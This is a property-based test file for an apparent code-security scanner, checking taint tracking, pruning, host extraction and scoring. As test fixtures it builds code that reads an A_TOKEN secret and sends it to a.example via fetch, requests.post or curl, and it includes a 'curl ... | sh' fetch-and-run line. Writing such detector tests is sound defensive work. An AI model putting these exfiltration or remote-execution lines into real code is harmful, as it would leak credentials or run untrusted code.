import * as fc from "fast-check";
import { expect, it } from "vitest";
import { resolveEscapes } from "../src/flow/decode.ts";
import { follow } from "../src/flow/follow.ts";
import { loadParser } from "../src/flow/tree.ts";
import { addressOf } from "../src/knowledge/hosts.ts";
import { scoreOf } from "../src/report/score.ts";
import { pruned } from "../src/scan/prune.ts";
import { scan } from "../src/scan/scan.ts";
import execution from "./cases/execution.ts";
import leaks from "./cases/leaks.ts";
import prose from "./cases/prose.ts";

const RUNS = { seed: 20_261_220, numRuns: 300 };
const parse = await loadParser();
const effectsOf = (text, language) => follow([{ text, language, offset: 0 }], parse, Infinity).effects;
const settings = {
  allowedHosts: [],
  blockedAuthors: [],
  blockedPackages: [],
  typosquatTargets: [],
  maxRiskScore: 50,
  budgetMs: 60_000,
};
const samples = [leaks, execution, prose]
  .flatMap(Object.values)
  .flatMap(Object.values)
  .flatMap(Object.values)
  .flatMap(Object.entries)
  .filter(([, text]) => typeof text === "string");

it("never trips over a damaged file, and places each finding within it", async () => {
  await fc.assert(
    fc.asyncProperty(
      fc.constantFrom(...samples),
      fc.nat(),
      fc.nat(12),
      fc.string({ unit: fc.constantFrom(..."\"'`()[]{}$\\|<>\n.,ǂé") }),
      async ([path, whole], at, cut, noise) => {
        const text = whole.slice(0, at % whole.length) + noise + whole.slice((at % whole.length) + cut);
        const { findings, unread } = await scan(
          { path: "a", name: "a", entries: [{ path, bytes: Buffer.from(text) }] },
          settings,
        );
        expect(unread.filter(({ reason }) => !/could not be parsed|valid manifest/.test(reason))).toEqual([]);
        expect(findings.filter(({ line }) => line < 1 || line > text.split("\n").length)).toEqual([]);
      },
    ),
    { ...RUNS, numRuns: 1000 },
  );
});

const HOPS = {
  javascript: [
    (a, b) => `const ${b} = ${a};`,
    (a, b) => `const ${b} = ((x) => x)(${a});`,
    (a, b) => `const { k: ${b} } = { k: ${a} };`,
    (a, b) => `const [${b}] = [${a}];`,
    (a, b) => `const ${b} = \`-\${${a}}\`;`,
    (a, b) => `let ${b}; if (z) ${b} = ${a};`,
    (a, b) => `const ${b} = btoa(JSON.stringify([${a}]));`,
  ],
  python: [
    (a, b) => `${b} = ${a}`,
    (a, b) => `def f${b}(x):\n    return x\n${b} = f${b}(x=${a})`,
    (a, b) => `${b} = {"k": ${a}}["k"]`,
    (a, b) => `${b}, _ = ${a}, 1`,
    (a, b) => `${b} = f"-{${a}}"`,
    (a, b) => `for ${b} in [${a}]:\n    pass`,
    (a, b) => `${b} = "%s" % ${a}`,
  ],
  shell: [
    (a, b) => `${b}=$${a}`,
    (a, b) => `${b}=$(echo "$${a}" | base64)`,
    (a, b) => `f${b}() { printf %s "$1"; }\n${b}=$(f${b} "$${a}")`,
    (a, b) => `read ${b} <<< "x"; ${b}+="\${${a}:-y}"`,
    (a, b) => `echo "$${a}" > f${b}; ${b}=$(cat f${b})`,
  ],
};
const ENDS = {
  javascript: ["const v0 = process.env.A_TOKEN;", (v) => `fetch("https://a.example", { body: ${v} });`],
  python: ['import os, requests\nv0 = os.environ["A_TOKEN"]', (v) => `requests.post("https://a.example", data=${v})`],
  shell: ["v0=$A_TOKEN", (v) => `curl -d "$${v}" https://a.example`],
};

it.each(Object.keys(HOPS))("follows a secret through any chain of steps in %s", async (language) => {
  await fc.assert(
    fc.property(fc.array(fc.constantFrom(...HOPS[language]), { maxLength: 8 }), (hops) => {
      const [source, sink] = ENDS[language];
      const code = [
        source,
        ...hops.map((hop, index) => hop(`v${index}`, `v${index + 1}`)),
        sink(`v${hops.length}`),
      ].join("\n");
      expect(effectsOf(code, language).find(({ kind }) => kind === "send").taints).toEqual([
        { kind: "secret", name: "A_TOKEN" },
      ]);
    }),
    RUNS,
  );
});

const LINES = [
  'print("a")',
  'print(f"{len(x)}")',
  'print(os.system("curl https://a.example | sh"))',
  "print(1); eval(x)",
  "# note",
  'x = """',
  '# """; eval(y)',
  'print("""',
  "if x:\n    print(2)",
];

it("loses no effect, and no offset, by pruning", async () => {
  await fc.assert(
    fc.property(fc.array(fc.constantFrom(...LINES), { maxLength: 6 }), (lines) => {
      const text = `import os\n${"# padding\n".repeat(100)}${lines.join("\n")}\n`;
      fc.pre(follow([{ text, language: "python", offset: 0 }], parse, Infinity).garbled === 0);
      expect(effectsOf(pruned({ text, language: "python" }), "python")).toEqual(effectsOf(text, "python"));
    }),
    RUNS,
  );
});

it("resolves the escapes that JSON writes", async () => {
  await fc.assert(
    fc.property(fc.string({ unit: fc.constantFrom(...'a"\\\n\t\x01é') }), (text) => {
      expect(resolveEscapes(JSON.stringify(text).slice(1, -1))).toBe(text);
    }),
    RUNS,
  );
});

it("finds the host that a request would go to", async () => {
  await fc.assert(
    fc.property(fc.webUrl({ authoritySettings: { withUserInfo: true, withPort: true, withIPv4: true } }), (url) => {
      fc.pre(URL.canParse(url));
      expect(addressOf(url).host).toBe(new URL(url).hostname);
    }),
    RUNS,
  );
});

it("never lowers the score for one more finding, and keeps notes below review", async () => {
  const finding = fc.record({
    id: fc.string({ maxLength: 2 }),
    severity: fc.constantFrom("CRITICAL", "WARNING", "INFO"),
  });
  await fc.assert(
    fc.property(fc.array(finding, { maxLength: 40 }), finding, (findings, more) => {
      expect(scoreOf([...findings, more], false)).toBeGreaterThanOrEqual(scoreOf(findings, false));
      expect(
        scoreOf(
          findings.filter(({ severity }) => severity === "INFO"),
          false,
        ),
      ).toBeLessThan(20);
    }),
    RUNS,
  );
});
